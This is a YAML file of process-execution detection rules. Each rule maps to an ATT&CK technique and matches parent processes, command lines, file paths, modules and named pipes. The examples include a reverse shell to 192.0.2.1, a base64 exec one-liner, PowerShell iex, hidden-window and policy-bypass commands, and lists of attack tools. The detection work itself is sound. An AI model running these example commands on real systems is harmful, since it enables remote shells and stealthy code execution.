tactic: execution
indicators:
  - name: office_started_shell
    says: was started by an office program or a document reader
    attack: T1204.002
    grade: strong
    blatant: true
    example: {command: cmd /c start x, parent: WINWORD.EXE}
    when:
      - {parent: 'winword|excel|powerpnt|outlook|msaccess|mspub|onenote|visio|eqnedt32|acrord32|acrobat|hh', program: 'cmd|powershell|pwsh|[wc]script|mshta|regsvr32|certutil|bitsadmin|wmic|schtasks|msbuild|curl|calc|installutil|forfiles|bash'}
  - name: server_started_shell
    says: is a shell or a system tool that a web or database server started
    attack: T1505.003
    grade: strong
    example: {command: cmd /c whoami, parent: w3wp.exe}
    when:
      - {parent: 'w3wp|nginx|tomcat\d*|sqlservr|mysqld|mariadbd|umworkerprocess|redis-server', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|net1?|certutil|curl|wget|id|nc'}
      # Web applications run converters and mailers through a shell. These commands are those of someone looking around.
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|postgres|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', line: &looks_around '[;|] (whoami|id|ls|dir|cat|type|pwd|ps|tasklist|uname -a|systeminfo|ipconfig|ifconfig|netstat|net1?|curl|wget|certutil|powershell|nc|ncat|chmod|base64|ssh|scp|sudo|crontab|find|python[0-9.]* -c|perl -e|(ba)?sh -i)($| )'}
      # A worker that was forked before auditing began is known only by its account.
      - {user: '^(www-data|apache|nginx|33|48)$', program: '(ba|da)?sh', line: *looks_around, unless_parent: 'crond?|atd|su(do)?|runuser|systemd|(ba|da|z)?sh|php[0-9.]*'}
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*', program: 'powershell|pwsh|whoami|net1?|certutil|nc|ncat'}
  - name: web_script_started_shell
    says: is a shell that a web application started
    attack: T1505.003
    grade: medium
    example: {command: sh -c convert, parent: php-fpm8.2}
    when:
      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: '^\S+ (\S+ )*[-/]c$'}
  - name: java_started_shell
    says: is a shell that Java started
    attack: T1190
    grade: medium
    example: {command: cmd /c dir, parent: java.exe}
    when:
      - {parent: 'javaw?', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|certutil|curl|wget|calc'}
  - name: proxy_started_program
    says: was started by a signed program that attackers use as a proxy
    attack: T1218
    grade: strong
    example: {command: powershell, parent: mshta.exe}
    when:
      - {parent: 'mshta|regsvr32|cmstp|wmic|installutil|regasm|regsvcs|odbcconf|mavinject|pcalua|scriptrunner|msxsl|wuauclt|notepad|calc|certutil|lsass|spoolsv|dllhost|mmc|msdt|ftp|wab|atbroker|wlrmdr|ttdinject|provlaunch', program: 'cmd|powershell|pwsh|[wc]script|mshta|calc|whoami'}
  - name: script_started_shell
    says: is a shell that a script host or rundll32 started
    attack: T1059.005
    grade: medium
    example: {command: powershell, parent: wscript.exe}
    when:
      - {parent: 'wscript|rundll32|forfiles|autoit3|autohotkey\w*', program: 'cmd|powershell|pwsh|mshta|calc|regsvr32|notepad'}
      # Logon scripts and Windows' own diagnostics run cmd from cscript all the time.
      - {parent: cscript, program: 'powershell|pwsh|mshta|calc|regsvr32|notepad'}
  - name: wmi_process_creation
    says: started a process through WMI
    attack: T1047
    grade: strong
    example: wmic process call create notepad
    when:
      - command: '\bwmic\b.*\bcall create|(invoke-(wmi|cim)method|\[wmiclass\]).*win32_process|win32_process.*(-name|-methodname) create'
  - name: started_by_wmi
    says: is a shell or script that WMI started
    attack: T1047
    grade: medium
    example: {command: cmd /c dir, parent: WmiPrvSE.exe}
    when:
      - {parent: 'wmiprvse|scrcons', program: 'cmd|powershell|pwsh|[wc]script|mshta|rundll32|regsvr32|msbuild|notepad|calc'}
  - name: powershell_evaluates_text
    says: ran text as PowerShell code
    attack: T1059.001
    grade: medium
    example: powershell -c "iex $x"
    when:
      - command: ['powershell|pwsh', &evaluates '\biex\b|invoke-expression']
      - {under: 'powershell|pwsh', command: *evaluates}
  - name: powershell_hidden
    says: ran PowerShell in a hidden window
    attack: T1564.003
    grade: medium
    example: powershell -w hidden -c dir
    when:
      - command: '\b(powershell|pwsh)\b.* [-/]w(in?|ind\w*)? (h\w*|1)\b'
  - name: powershell_policy_bypass
    says: bypassed PowerShell's execution policy
    attack: T1059.001
    grade: weak
    example: powershell -ep bypass -f x.ps1
    when:
      - command: '[-/](ep|ex\w*) (bypass|unrestricted)|set-executionpolicy .*(bypass|unrestricted)'
  - name: powershell_downgrade
    says: asked for PowerShell 2, which logs nothing
    attack: T1689
    grade: strong
    example: powershell -version 2 -c dir
    when:
      - command: '\bpowershell -v(er\w*)? 2\b'
  - name: powershell_native_calls
    says: called native APIs or loaded an assembly from PowerShell
    attack: T1620
    grade: strong
    example: powershell [Reflection.Assembly]::Load($bytes)
    when:
      - command: 'reflection\.assembly\]::load\(|virtualalloc|getdelegateforfunctionpointer|writeprocessmemory|createremotethread|ntcreatethread'
  - name: powershell_inline_code
    says: compiled code from its command line
    attack: T1027.004
    grade: medium
    example: powershell Add-Type -TypeDefinition $code
    when:
      - command: 'add-type .*-(typedefinition|memberdefinition)|\bdllimport\b|reflection\.assembly\]::(unsafe)?load(file|from)\('
  - name: powershell_com_launch
    says: started something through a COM object
    attack: T1559.001
    grade: medium
    example: powershell (New-Object -ComObject WScript.Shell).Run("x")
    when:
      - command: '(-com(object)?|createobject\(|activexobject\() ?(wscript\.shell|shell\.application|word\.application|excel\.application|schedule\.service)|gettypefromclsid'
  - name: script_from_writable_folder
    says: ran a script from a temporary or public folder
    attack: T1059
    grade: medium
    example: wscript C:\Users\Public\a.js
    when:
      - command: '\b([wc]script|mshta)\b.*(/(te?mp|public|downloads|desktop|appdata|programdata)/|%(te?mp|appdata|public)%).*\.(js|jse|vbs|vbe|wsf|hta|txt)\b'
      - command: '\b[wc]script\b.* //e:|\b[wc]script\b.*\.(jse|vbe)\b'
  - name: loose_script
    says: ran a Windows script that is not part of an installed program
    attack: T1059.005
    grade: medium
    example: cscript D:\Data\a.vbs
    when:
      - {command: '\b([wc]script|mshta|autoit3\w*|autohotkey\w*)\b.*\.(js|vbs|hta|wsf|wsh|au3|a3x|ahk)\b', unless_command: 'program files|/windows/(system32|syswow64|ccm)|%(systemroot|windir)%|/(netlogon|sysvol)/|\b(slmgr|winrm|ospp)\.vbs'}
  - name: loose_package_installed
    says: silently installed a package from a temporary folder or a share
    attack: T1218.007
    grade: medium
    example: msiexec /qn /i C:\Users\Public\a.msi
    when:
      - {command: ['\bmsiexec\b.* [-/](q[nb]?|quiet)\b', ' [-/](i|package) ?\S'], unless_command: 'program files|/windows/(installer|ccm\w*)/|/package cache/'}
      - command: 'win32_product\b.*\binstall\b|\bwmic product call install|\badd-appxpackage\b.*-allowunsigned'
  - name: loose_module_loaded
    says: loaded a PowerShell script or module from a temporary or download folder
    attack: T1059.001
    grade: medium
    example: powershell Import-Module C:\Users\Public\a.ps1
    when:
      - command: '\b(import-module|ipmo) (-name )?\S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.(psm?1|dll)\b'
      - {command: '^run \S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.psm?1$', raw: '[{;] ?\. '}
  - name: shell_reads_hidden_input
    says: fed a shell its commands from a file, the clipboard or the registry
    attack: T1059.003
    grade: medium
    example: cmd /r cmd < C:\Temp\a.txt
    when:
      - command: '\bcmd ?< ?\S|\bpowershell( -\w+)* - ?<|\| ?(cmd|powershell( -\w+)* -)( |$)'
      - raw: '%\w+:~-?\d+,\d+%'
  - name: shell_script_from_temp
    says: ran a shell script from a temporary folder
    attack: T1059
    grade: weak
    example: bash /tmp/a.sh
    when:
      - command: '\b(powershell|cmd|(ba|da)?sh|python[0-9.]*|perl)\b.*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
      - command: '^(run|import-module|ipmo|source|\.) .*/(te?mp|public|shm|downloads)/\S*\.(ps1|bat|cmd|sh|py|pl)\b'
  - name: runs_from_writable_folder
    says: runs from a folder that any user can write to
    attack: T1204.002
    grade: weak
    example: {command: a, image: 'C:\Users\ann\Downloads\a.exe'}
    when:
      - image: '^[^/].*/((te?mp|downloads|desktop|documents)/|(appdata/(roaming|local)|programdata)/[^/]+$)'
  # Apart from the above, because builds and tests on Unix do this all day.
  - name: runs_from_unix_temp
    says: runs from a temporary or download folder
    attack: T1204.002
    grade: weak
    example: {command: a, image: /tmp/a}
    when:
      - image: '^(/.*)?/(tmp|downloads)/'
  - name: runs_from_odd_folder
    says: runs from a folder where programs do not belong
    attack: T1036.005
    grade: strong
    example: {command: a, image: 'C:\Users\Public\a.exe'}
    when:
      - image: '^.:/(users/(public|default)|perflogs|\$recycle\.bin|windows/(tasks|fonts|debug|help|tracing|addins|media|cursors|system32/(tasks|spool/drivers/color)))/|^/(dev/shm|run/shm|memfd:|(var/)?tmp/\.[^m]|dev/mqueue|run/lock)|^//[^/]+/(admin|c)\$/|^.:/windows /'
  - name: runs_from_share
    says: runs from a network share
    attack: T1570
    grade: medium
    example: {command: a, image: '\\files\drop\a.exe'}
    when:
      - {image: '^//[^?.]|^/device/mup/', unless_image: '/(netlogon|sysvol)/'}
  - name: reverse_shell
    says: opened a reverse or bind shell
    attack: T1059.004
    grade: strong
    blatant: true
    example: bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
    when:
      - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|pty\.spawn|\bpowercat\b|/inet/(tcp|udp)/\d|\bztcp\b'
      - line: 'mkfifo.*\b(nc|openssl|telnet)\b|exec \d+<> ?/dev/(tcp|udp)/.*(\bread\b|\b(ba|da|z)?sh( -i)? [<0])'
      - command: ['socket|fsockopen', 'dup2|\b(ba)?sh -i|subprocess\.call|open ?\(stdin|proc_open|io\.popen']
      - line: ['sockets\.tcp(client|listener)', 'getstream']
      - {parent: 'nc|ncat|netcat|socat', program: '(ba|da|z)?sh', line: '^\S+( -[il]+)*$'}
  - name: shell_handed_out
    says: is an interactive shell that a script, an editor or a pager started
    attack: T1059.004
    grade: medium
    example: {command: /bin/sh -i, parent: python3}
    when:
      - {program: '(ba|da|z)?sh', line: '^\S+ -i$', parent: '(ba|da|z)?sh|python[0-9.]*|perl|ruby|php[0-9.]*|lua[0-9.]*'}
      - {program: '(ba|da|z)?sh', line: '^\S+$', user: '^root$', parent: 'vim?|less|more|man|[gm]?awk|find|tar|zip|nmap|gdb|ed|python[0-9.]*|perl'}
  - name: shell_fed_by_pipe
    says: is a shell with no script, as at the end of a pipe
    attack: T1059.004
    grade: weak
    example: {command: sh, parent: bash}
    when:
      - {program: '(ba|da)?sh', line: '^\S+( -s\b.*| -)?$', parent: '(ba|da|z)?sh', raw: '.'}
  - name: hidden_program
    says: is a program with a hidden name
    attack: T1564.001
    grade: medium
    example: {command: a, image: /home/ann/.a}
    when:
      - {image: '^/.*/\.\w[^/]*$', unless_image: '^/nix/'}
  - name: interpreter_one_liner
    says: ran decoded or downloaded code in an interpreter
    attack: T1059.006
    grade: strong
    example: python3 -c "exec(base64.b64decode('cHJpbnQoMSk='))"
    when:
      - command: ['\b(python[0-9.]*|perl|ruby|php|node) .*-[cer] ', '\b(exec|eval) ?\(', 'b64decode|base64|urlopen|requests\.get|decompress|fromhex']
  - name: attack_framework
    says: named a known attack tool or one of its commands
    attack: T1588.002
    grade: strong
    blatant: true
    example: powershell Invoke-Shellcode
    when:
      - command: 'meterpreter|msfvenom|cobalt ?strike|powersploit|powerup\b|powerview|nishang|poshc2|winpwn|(win|lin)peas|\blinenum\.sh|linux-exploit-suggester|privesccheck|\bpspy|seatbelt|sharp(hound|up|view|dump|chrome|dpapi|wmi|sc|roast|ersist|shares|rdp|web|locker|gpo\w*|zerologon)\b|bloodhound|crackmapexec|netexec|impacket|evil-winrm|\b(juicy|rotten|sweet|rogue|god|bad|efs)potato|printspoofer|petitpotam|snaffler|\bkoadic\b|\buacme\b|\bakagi'
      - command: '\binvoke-(shellcode|dllinjection|reflectivepeinjection|psinject|obfuscation|allchecks|(wmi|smb|ps)exec|thehash|tokenmanipulation|userhunter|sharefinder|portscan|privesc\w*|\w*bypass\w*|maldoc|phant0m|empire|powershelltcp|eventvwr|ninjacopy|kerberoast|inveigh\w*)\b'
  - name: attack_framework_pipe
    says: opened a named pipe that attack tools use
    attack: T1559
    grade: strong
    blatant: true
    example: {pipe: '\msagent_4f'}
    when:
      - pipe: '^/(msagent_|msse-\d+-server|postex_|status_[0-9a-f]+$|gruntsvc|paexec|remcom_|csexecsvc|lsadump|cachedump|wceservicepipe)|/pipe/(spoolss|srvsvc)$'
  - name: hosts_powershell_engine
    says: loaded the PowerShell engine without being PowerShell
    attack: T1059.001
    grade: medium
    example: {module: 'C:\Windows\assembly\System.Management.Automation.ni.dll'}
    when:
      - {module: '/system\.management\.automation(\.ni)?\.dll$', unless_program: 'powershell(_ise)?|pwsh|wsmprovhost|sdiagnhost|mscorsvw|ngen\w*|servermanager|dsac|mmc|w3wp|wmiprvse|runscripthelper|sqlps', unless_image: '^.:/(program files|windowsazure|packages)'}
  - name: unexpected_dotnet
    says: loaded .NET or PowerShell into a program that should not need it
    attack: T1620
    grade: strong
    example: {module: 'C:\Windows\Microsoft.NET\clr.dll', image: notepad.exe}
    when:
      - {module: '/system\.management\.automation(\.ni)?\.dll$', image: '/(downloads|desktop|public)/[^/]+$', unless_program: pwsh}
      - {module: '/(clr|clrjit)\.dll$', program: 'notepad|wuauclt|[wc]script|mshta|regsvr32|wmic|cmstp|msxsl|werfault|spoolsv|lsass|calc|scrcons|gpupdate'}
  - name: script_engine_in_proxy
    says: loaded a script engine into a signed proxy program
    attack: T1218
    grade: strong
    example: {module: 'C:\Windows\System32\scrobj.dll', image: regsvr32.exe}
    when:
      - {module: '/(scrobj|jscript9?|vbscript)\.dll$', program: 'regsvr32|wmic|cmstp|msxsl|scrcons'}
